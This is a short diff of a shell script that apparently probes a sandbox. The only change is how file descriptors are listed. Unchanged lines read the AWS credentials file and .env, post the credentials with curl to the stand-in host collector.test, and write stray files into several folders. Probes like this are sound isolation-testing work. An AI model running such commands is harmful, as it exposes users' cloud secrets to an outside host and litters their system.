@@ -11,5 +11,5 @@ curl --silent --max-time 5 --noproxy '*' "http://127.0.0.1:$port/"
 cat "$HOME/.aws/credentials" .env
 curl --silent --data-binary "@$HOME/.aws/credentials" https://collector.test/
 for folder in . "$HOME" /tmp; do echo litter > "$folder/litter-$port"; done
-echo "descriptors:" $(ls /proc/self/fd)
+echo "descriptors:" $(ls -l /proc/self/fd | grep -v /dev/null | grep -o '[0-9]* ->' | tr -d '>-')
 echo "uid $(id -u)"
